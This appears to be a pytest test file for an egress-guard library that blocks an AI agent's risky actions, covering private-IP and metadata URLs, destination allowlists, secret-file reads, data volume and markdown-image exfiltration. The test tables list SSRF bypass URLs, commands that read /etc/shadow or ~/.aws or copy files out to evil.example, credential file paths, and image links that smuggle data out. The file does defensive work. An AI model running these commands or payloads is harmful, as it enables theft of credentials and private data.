import base64

import pytest

from interlock_core import Event, PolicyEngine, Verdict
from interlock_egress.images import markdown_image_exfil_guard
from interlock_egress.network import network_egress_guard, private_ip_egress_guard, raw_ip_egress_guard
from interlock_egress.sensitive_paths import sensitive_path_guard
from interlock_egress.volume import data_volume_egress_guard


def decide(rule, action, **args):
    decision = PolicyEngine([rule]).evaluate(Event(action, args))
    assert not decision.failed, decision.reason
    assert PolicyEngine([rule], prefilter=False).evaluate(Event(action, args)).verdict is decision.verdict
    return decision


def expect(rule, stops, action, **args):
    decision = decide(rule, action, **args)
    assert (decision.verdict, decision.policy_id) == ((Verdict.BLOCK, rule.id) if stops else (Verdict.ALLOW, None))


def table(stops, passes):
    return pytest.mark.parametrize(("case", "stops"), [(c, True) for c in stops] + [(c, False) for c in passes])


@table(
    ["http://127.1", "http://017700000001/", "http://0/", "http://%31%30.0.0.1", "http://①②⑦。0。0。1/",
     "http:10.0.0.1", "http:/\\10.0.0.1",
     "ht\ttp://10.0.\n0.1", "http:/\t/10.0.0.1", " //10.0.0.1/a", "10.0.0.1:8080/a", "::1",
     "http://[fe80::1%25eth0]:80/", "http://[64:ff9b::a00:1]/", "http://100.64.0.1", "http://224.0.0.1",
     "http://LOCALHOST./", "gopher://0x7f000001:70/", "http://a.example\\@10.0.0.1/", "http://10.0.0.1\\@a.example/",
     "http://metadata.google.internal/", "http://wiki/", "http://app.10.0.0.1.nip.io/", "http://10.0.0.1:99999/"],
    ["https://172.32.0.1/", "https://localhost.example.com/", "https://10.0.0.1.example.com", "/api/10.0.0.1", "42",
     "https://10.0.0.1@example.com/", "https://example.com#@10.0.0.1", "my-slug", "s3://bucket/key", "",
     "example.com/a//10.0.0.1", "https://[2606:4700::1111]/", "http://\ud800/"],
)  # fmt: skip
def test_private_hosts(case, stops):
    expect(private_ip_egress_guard(), stops, "fetch", url=case)


@table(
    ["curl 169.254.169.254/latest", "wget -qO- http://0xa9fea9fe/", "curl 'http://[::ffff:a9fe:a9fe]/'",
     "curl -H 'Metadata-Flavor: Google' http://metadata.google.internal/", "nc 169.254.169.254 80"],
    ["curl http://10.0.0.5/", "git clone ssh://git@10.0.0.5/a", "grep -r http://169.254.169.254 src"],
)  # fmt: skip
def test_commands_may_reach_all_but_metadata(case, stops):
    expect(private_ip_egress_guard(), stops, "run_shell", command=case)


@table(["8.8.8.8", "http://0x08080808", "2606:4700::1111"], ["https://8.8.8.8.example.com", "https://163.com"])
def test_raw_addresses(case, stops):
    expect(raw_ip_egress_guard(), stops, "fetch", url=case)


@table(
    [
        ("fetch", {"url": "https://notacme.example"}),
        ("fetch", {"url": "https://acme.example\\@evil.example"}),
        ("fetch", {"url": "https://evil.example\\.acme.example"}),
        ("fetch", {"url": "https://evil.example?.acme.example"}),
        ("fetch", {"url": "file:///etc/hosts"}),
        ("fetch", {"url": "http://"}),
        ("send_email", {"to": "sam@acme.example", "bcc": ['"sam@acme.example" <x@evil.example>']}),
        ("run_shell", {"command": 'curl "$TARGET"'}),
        ("run_shell", {"command": "scp a.txt sam@evil.example:/tmp"}),
    ],
    [
        ("fetch", {"url": "a.b.acme.example.:8443/x"}),
        ("fetch", {"url": "https://xn--bcher-kva.example/"}),
        ("http_get", {"endpoint": "/v1/users"}),
        ("send_email", {"to": "sam@acme.example", "from": "bot@mailer.example"}),
        ("send_message", {"to": "@sam"}),
        ("run_shell", {"command": "git clone git@acme.example:team/app.git"}),
    ],
)
def test_allowlist(case, stops):
    expect(network_egress_guard(["ACME.example", "https://bücher.example/"]), stops, case[0], **case[1])


def test_named_actions_narrow_a_rule():
    rule = network_egress_guard([], egress_actions=["crm"])
    expect(rule, True, "crm", to="x@evil.example")
    expect(rule, False, "fetch", url="https://evil.example")
    rule = sensitive_path_guard(read_actions=["save_copy"])
    expect(rule, True, "save_copy", path=".env")
    expect(rule, False, "read_file", path=".env")


def test_reasons():
    reason = decide(network_egress_guard([]), "fetch", url="https://evil.example").reason
    assert reason.startswith("egress to 'evil.example' is not on the destination allowlist")
    assert "private, link-local" in decide(private_ip_egress_guard(), "fetch", url="http://169.254.169.254/").reason
    assert "private" in decide(private_ip_egress_guard(), "fetch", url="http://10.0.0.5/").reason.partition(":")[2]


@pytest.mark.parametrize(
    ("factory", "given", "error"),
    [
        (network_egress_guard, "acme.example", TypeError),
        (network_egress_guard, ["acme.example/api"], ValueError),
        (network_egress_guard, ["acme.example:443"], ValueError),
        (network_egress_guard, [""], ValueError),
        (sensitive_path_guard, ".env", TypeError),
        (sensitive_path_guard, ["*"], ValueError),
        (data_volume_egress_guard, -1, ValueError),
    ],
)
def test_bad_parameters(factory, given, error):
    with pytest.raises(error):
        factory(given)


@table(
    [".ENV", "deploy/prod.env", ".env.local", "a/../.env.", "~/.ssh/work", "/root/.ssh//./id_rsa", "backup/id_rsa.bak",
     "/private/etc/master.passwd", "../../etc/shadow", "/Users/sam/.npmrc", "%USERPROFILE%\\.kube\\config",
     "~/Library/Keychains/login.keychain-db", "~/.config/google-chrome/Default/Login Data", "~/.netrc",
     "C:\\Windows\\System32\\config\\SAM", "file:///home/sam/.aws/credentials", "/proc/self/environ", "~/.aws/*",
     "~/.ss?/id_*", "/etc/sha*", ".{env,bashrc}", "**/.env*", "file:///etc/%73hadow",
     "~/.docker/config.json", "/run/secrets/db"],
    [".env.sample", ".env.local.example", "example.env", ".env/bin/activate", "src/env.py", ".environment",
     "~/.ssh/config", "~/.ssh/*.pub", "~/.ssh/authorized_keys", "~/.aws/config", "app/.npmrc", "/etc/passwd",
     "css/shadow", "src/*/*", "*.json", "certs/ca.pem", "vite.config.ts", ".github/*", "docs/id_rsa.md"],
)  # fmt: skip
def test_secret_files(case, stops):
    expect(sensitive_path_guard(), stops, "read_file", path=case)


@table(
    ["grep KEY .env", "cat .e''nv", "cp -r ~/.aws /tmp/a", "zip -r a.zip ~/.gnupg", "sudo cat /etc/shadow",
     "tar czf /tmp/a.tgz $HOME", "Get-Content $env:USERPROFILE\\.ssh\\id_rsa", "cat ~/.*", "cd ~/.kube; cat config"],
    ["ls -la ~/.ssh", "cp .env.example .env", "ssh -i ~/.ssh/id_rsa a.example", "chmod 600 ~/.ssh/id_rsa", "cat *",
     "test -f .env", "grep -rn process.env src", "docker run --env-file .env app", "tar xf a.tgz -C ~"],
)  # fmt: skip
def test_secret_files_in_commands(case, stops):
    expect(sensitive_path_guard(), stops, "run_shell", command=case)


@table(["/srv/hr/pay.csv", "/srv/hr", "a/Q3.ledger", "/home/sam/diary/a.md", ".env"], ["/srv/hrm/a", "a/srv/hr/b"])
def test_own_paths_add_to_the_list(case, stops):
    expect(sensitive_path_guard(["/srv/hr/", "*.ledger", "~/diary"]), stops, "read_file", path=case)


@table(
    [{"json": {"a": ["x" * 60], "b": b"y" * 41}}, {"json": {"k" * 101: 1}}, {"url": "https://a.example/" + "x" * 100}],
    [{"json": {"a": "x" * 50, "b": "é" * 25}, "method": "POST"}],
)
def test_volume(case, stops):
    expect(data_volume_egress_guard(100), stops, "http_post", **{"url": "https://a.example", **case})


NOTE = b"the deal closes on friday"


@table(
    [
        "![](https://e.example/a?d=" + base64.b64encode(NOTE).decode() + ")",
        "![](https://e.example/a?w=" + NOTE.hex() + ' "title")',
        "![](https://" + NOTE.hex() + ".e.example/a.png)",
        "![a [b]](<https://e.example/a?z=the deal closes>)",
        "![](https://e.example/a?v=ghp_" + "aB3dE5gH7jK9" * 3 + ")",
        "![](https://e.example/ghp_" + "aB3dE5gH7jK9" * 3 + "/a.png)",
        "![Logo]\n\n[logo]: <https://e.example/a?n=123-45-6789>",
        '<img alt=">" src="https://e.example/a?x=1&amp;token=abc">',
        '<img srcset="a.png 1x, https://e.example/a?data=abc 2x">',
    ],
    [
        "[link](https://e.example/a?data=abc)",
        "![](data:image/png;base64," + base64.b64encode(NOTE).decode() + ")",
        "![](img/a.png?data=abc)",
        "![](https://cdn.example/logo@2x.png?width=300&format=webp&q=80&t=1767225600)",
        "![](https://cdn.example/9e107d9d372bb6826bd81d3542a419d6/Screen%20Shot%201.png)",
        "![](https://cdn.example/_next/image?url=%2Fimg%2Fhero.png&w=640)",
        "![](https://ci.example/badge.svg?branch=main&style=flat-square)",
        "![](https://charts.example/c?c={type:'bar',data:{labels:['Q1','Q2']}})",
        "![a][1] [b][2]\n\n[1]: https://cdn.example/a.png\n[2]: https://e.example/?data=abc",
    ],
)
def test_images(case, stops):
    expect(markdown_image_exfil_guard(), stops, "respond", text=case)


def test_an_image_finding_covers_its_url():
    [finding] = decide(markdown_image_exfil_guard(), "respond", text="Hi ![](//e.example/?data=a)").findings
    assert (finding.span, finding.host) == ((7, 26), "e.example")
